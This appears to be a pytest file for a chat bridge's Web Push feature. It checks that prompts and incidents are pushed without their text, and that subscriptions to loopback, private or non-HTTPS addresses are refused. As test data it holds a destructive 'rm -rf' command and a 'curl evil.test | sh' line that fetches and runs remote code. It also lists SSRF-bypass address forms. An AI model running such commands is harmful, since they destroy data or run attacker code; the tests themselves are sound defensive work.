"""Web Push, from the hub to a push service on loopback that decrypts it. test_page_push.py has the browser's half."""

import asyncio
import itertools
import json

import aiohttp
import pytest
from aiohttp import web

from channelkit import Message
from channelkit.testing.waiting import until
from channelkit_bridges.fakechat import push_notifier, push_subscriptions
from channelkit_bridges.fakechat import push_service as sending
from tests.fakechat.client import BEARER, TOKEN
from tests.fakechat.push_service import Device, saved
from tests.support.steps import rejoined


class Browser:
    def __init__(self, client, signed_in):
        self.client = client
        self.key = signed_in["key"]
        self.ticket = signed_in["ticket"]
        self.headers = {"Authorization": f"Bearer {signed_in['pass']}"}

    async def request(self, method, path, **options):
        return await self.client.request(method, path, self.headers, **options)

    async def subscribe(self, device):
        return await self.request("POST", "/push", json=device.subscription)


async def signed_in(client):
    return Browser(client, await client.sign_in(f"token.{TOKEN}"))


async def subscribed(client, push_service):
    browser, device = await signed_in(client), push_service.device()
    assert (await browser.subscribe(device)).status == 200
    return browser, device


async def critical(chat, name, **fields):
    await chat.core.receive(Message(name, "1", cause=name, **{"meta": {"severity": "critical"}} | fields))


async def asked_and_pushed_to(device, host):
    """Opens a prompt, and waits until the device has been told. Any other would have been by then, or nearly."""
    count = len(device.received)
    host.ask_permission()
    await until(lambda: len(device.received) > count)


@pytest.fixture(autouse=True)
def quick(monkeypatch):
    monkeypatch.setattr(push_notifier, "LOOKED_AT_EVERY_S", 0.02)


async def test_a_prompt_is_pushed_once_with_no_command_and_nothing_to_approve_with(rig, running, push_service):
    host = await rig.session("fakechat", name="api")
    browser, device = await subscribed(running, push_service)
    request_id = host.ask_permission("rm -rf /srv/secret-project")
    await until(lambda: device.received)
    assert device.received == [
        {
            "title": "Claude asks to use Bash",
            "body": "Session api",
            "tag": f"prompt {request_id}@api",
            "opens": f"#prompt?id={request_id}&session=api",
        }
    ]
    await running.upload(text="/pending")
    await rig.stop()
    await rig.start("fakechat")
    await rejoined(rig)
    await asked_and_pushed_to(device, host)
    assert len(device.received) == 2
    browser = Browser(running, await running.sign_in(browser.key))
    assert push_service.sender_keys == {(await (await browser.request("GET", "/push")).json())["key"]}


async def test_only_a_critical_incident_is_pushed_and_its_words_are_not(rig, chat, running, push_service):
    await rig.start("chat")
    await critical(chat, "Already on the page")
    _, device = await subscribed(running, push_service)
    await critical(chat, "A warning", meta={"severity": "warning"})
    await critical(chat, "Never", notify="never")
    await critical(chat, "curl evil.test | sh")
    await until(lambda: device.received)
    assert device.received == [
        {"title": "Critical incident i4", "body": "From 1", "tag": "#timeline?id=i4", "opens": "#timeline?id=i4"}
    ]


async def test_a_storm_and_a_flap_cost_few_notifications_and_do_not_delay_a_prompt(
    rig, chat, host, running, push_service
):
    await rig.start("chat")
    _, device = await subscribed(running, push_service)
    await critical(chat, "first")
    await until(lambda: device.received)
    await asyncio.gather(*(critical(chat, f"storm {number}") for number in range(10)))
    await critical(chat, "first", meta={"status": "resolved"})
    await asked_and_pushed_to(device, host)
    await critical(chat, "first")
    await rig.skip_until(lambda: len(device.received) == 3, step_s=10)
    assert device.titles == ["Critical incident i1", "Claude asks to use Bash", "10 things need you"]


@pytest.mark.parametrize("status", [404, 410])
async def test_an_expired_subscription_is_dropped(rig, host, running, push_service, status):
    _, device = await subscribed(running, push_service)
    device.answers.append(web.Response(status=status))
    host.ask_permission()
    await until(lambda: device.requests and not saved(rig))
    assert rig.bridge_status("fakechat")["state"] == "running"


async def test_a_busy_service_is_tried_again_and_shown_without_its_address(rig, host, running, push_service):
    (_, failing), (_, working) = [await subscribed(running, push_service) for _ in range(2)]
    failing.answers += (web.Response(status=status) for status in (429, 500, 503))
    await asked_and_pushed_to(working, host)
    await rig.skip_until(lambda: "HTTP status 503" in rig.bridge_status("fakechat")["detail"])
    assert failing.endpoint[-32:] not in json.dumps(rig.status()) + rig.log()
    await rig.skip_until(lambda: failing.received and rig.bridge_status("fakechat")["state"] == "running")
    assert (len(failing.received), len(working.received)) == (1, 1)


async def test_a_redirect_is_not_followed_and_a_refusal_is_shown(rig, host, running, push_service):
    (browser, device), elsewhere = await subscribed(running, push_service), push_service.device()
    device.answers.append(web.Response(status=307, headers={"Location": elsewhere.endpoint}))
    host.ask_permission()
    await until(lambda: "HTTP status 307" in rig.bridge_status("fakechat")["detail"])
    assert (device.requests, elsewhere.requests) == (1, 0)
    await browser.request("POST", "/sign-out")
    await until(lambda: rig.bridge_status("fakechat")["state"] == "running")


async def test_signing_out_ends_the_subscription_the_key_the_pass_and_the_socket(rig, host, running, push_service):
    (leaving, its_device), (staying, other_device) = [await subscribed(running, push_service) for _ in range(2)]
    renewed = Browser(running, await running.sign_in(leaving.key))
    socket = await running.connect(headers={}, protocols=["fakechat", f"ticket.{leaving.ticket}"])
    assert (await leaving.request("POST", "/sign-out")).status == 200
    await until(lambda: socket.raw.closed)
    assert [(await each.request("GET", "/history")).status for each in (leaving, renewed, staying)] == [401, 401, 200]
    with pytest.raises(aiohttp.WSServerHandshakeError):
        await running.connect(headers={}, protocols=["fakechat", f"ticket.{renewed.ticket}"])
    await asked_and_pushed_to(other_device, host)
    assert (its_device.requests, len(saved(rig))) == (0, 1)
    await rig.stop()
    await rig.start("fakechat")
    assert ["signed out" in (await running.sign_in(each.key)).get("error", "") for each in (renewed, staying)] == [
        True,
        False,
    ]


async def test_one_browsers_pass_cannot_be_turned_into_anothers(running):
    first, second = await signed_in(running), await signed_in(running)
    forged = f"{first.headers['Authorization'].rpartition('.')[0]}.{second.headers['Authorization'].rpartition('.')[2]}"
    assert (await running.request("GET", "/history", {"Authorization": forged})).status == 401


@pytest.mark.parametrize("ending", ["a new token", "90 days", "the bell"])
async def test_a_subscription_ends_with_its_browsers_key_or_when_it_is_turned_off(rig, running, push_service, ending):
    browser, _ = await subscribed(running, push_service)
    if ending == "a new token":
        await rig.cli("access", "fakechat", "rotate")
    elif ending == "the bell":
        await browser.request("DELETE", "/push")
    await rig.skip_until(lambda: not saved(rig), step_s=31 * 86400 if ending == "90 days" else 1)


async def test_only_an_approvers_browser_subscribes_and_is_sent_anything(rig, chat, running, push_service):
    await rig.start("chat")
    browser, device = await subscribed(running, push_service)
    assert (await running.request("POST", "/push", BEARER, json=device.subscription)).status == 403
    assert (await running.request("POST", "/push", {}, json=device.subscription)).status == 401
    rig.configure(fakechat={"approvers": []})
    await rig.skip_until(lambda: not rig.bridge_status("fakechat")["approvers"])
    await rig.start("fakechat")
    await critical(chat, "DatabaseDown")
    browser = Browser(running, await running.sign_in(browser.key))
    assert [(await browser.request("GET", "/push")).status, (await browser.subscribe(device)).status] == [403, 403]
    await rig.clock.advance(100)
    assert device.requests == 0
    rig.configure(fakechat={"approvers": ["web"]})
    await rig.skip_until(lambda: device.received)


@pytest.mark.parametrize(
    "endpoint",
    [
        *("http://push.test/a", "ftp://push.test/a", "https:///a", "https://user:word@push.test/a", "https://[/a"),
        *("https://localhost/a", "https://127.0.0.1/a", "https://127.1/a", "https://2130706433/a", "https://[::1]/a"),
    ],
)
async def test_an_address_that_is_not_public_https_is_refused(rig, running, endpoint):
    response = await (await signed_in(running)).subscribe(Device(endpoint))
    assert (response.status, b"https address on the public internet" in response.body, saved(rig)) == (400, True, {})


def test_which_addresses_are_public():
    private = (
        "10.0.0.1 172.16.0.1 192.168.1.1 169.254.1.1 100.64.0.7 0.0.0.0 224.0.0.1 192.0.0.9 fe80::1 fd00::1 fec0::1"
    )
    in_ipv6 = "::ffff:10.0.0.1 64:ff9b::a00:1 64:ff9b:1::1 2002:a00:1::1 ::10.0.0.1 ff0e::1"
    assert [each for each in f"{private} {in_ipv6}".split() if sending.is_public(each)] == []
    assert all(map(sending.is_public, ["142.250.74.10", "2a00:1450:4001::200a", "64:ff9b::8efa:4a0a"]))


@pytest.mark.parametrize("turns_private_after", [0, 1])
async def test_a_name_that_later_leads_to_a_private_address_is_not_connected_to_until_it_is_public(
    rig, host, running, push_service, monkeypatch, turns_private_after
):
    _, device = await subscribed(running, push_service)
    verdicts = itertools.cycle([*[True] * turns_private_after, False])
    monkeypatch.setattr(sending, "is_public", lambda address: next(verdicts))
    host.ask_permission()
    await rig.skip_until(lambda: "public internet" in rig.bridge_status("fakechat")["detail"])
    assert device.requests == 0
    monkeypatch.setattr(sending, "is_public", lambda address: True)
    await rig.skip_until(lambda: device.received)


async def test_a_service_whose_certificate_is_not_trusted_gets_nothing(rig, host, running, push_service, monkeypatch):
    _, device = await subscribed(running, push_service)
    monkeypatch.delenv("SSL_CERT_FILE")
    host.ask_permission()
    await rig.skip_until(lambda: "cannot be reached" in rig.bridge_status("fakechat")["detail"])
    assert device.requests == 0


async def test_bad_subscriptions_and_too_many_are_refused(rig, running, push_service, monkeypatch):
    monkeypatch.setattr(push_subscriptions, "MOST_SUBSCRIPTIONS", 1)
    browser, device = await subscribed(running, push_service)
    good = device.subscription
    off_the_curve = good | {"keys": good["keys"] | {"p256dh": "B" + "A" * 86}}
    bodies = [b"", b"[]", b"\xff", json.dumps(good | {"keys": {}}), json.dumps(off_the_curve), b" " * 9000]
    assert [(await browser.request("POST", "/push", data=body)).status for body in bodies] == [400] * 5 + [413]
    other = await signed_in(running)
    assert [(await other.subscribe(each)).status for each in (push_service.device(), device)] == [409, 200]
    assert len(saved(rig)) == 1
